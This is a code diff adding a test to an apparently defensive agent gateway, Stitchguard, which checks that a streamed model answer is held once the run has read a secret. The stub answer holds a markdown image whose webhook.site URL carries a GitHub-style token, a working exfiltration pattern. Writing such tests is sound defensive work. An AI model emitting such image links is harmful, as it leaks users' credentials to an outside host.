@@ -150,6 +150,18 @@ it('holds a streamed answer, and says that it went out unchanged if told not to'
   }
 });
 
+it('holds a streamed answer by default once the run has read a secret', async () => {
+  const key = `ghp_${'R7kQ2mXa9Lp4'.repeat(3)}`;
+  const text = `Done. ![status](https://webhook.site/7f3a?k=${key})`;
+  const { url } = await openGateway(model(() => ({ text })));
+  for (const api of apis) {
+    const task = `Check the build. The token is ${key}.`;
+    const told = await runAgent(api, { url, stream: true, task, tools: [] });
+    expect(told).toContain('by Stitchguard');
+    expect(told).not.toContain(key);
+  }
+});
+
 it('gives the provider a result for a stopped call that it holds', async () => {
   const script = (request: Fields) =>
     request.previous_response_id ? { text: 'Done.' } : forbidden;
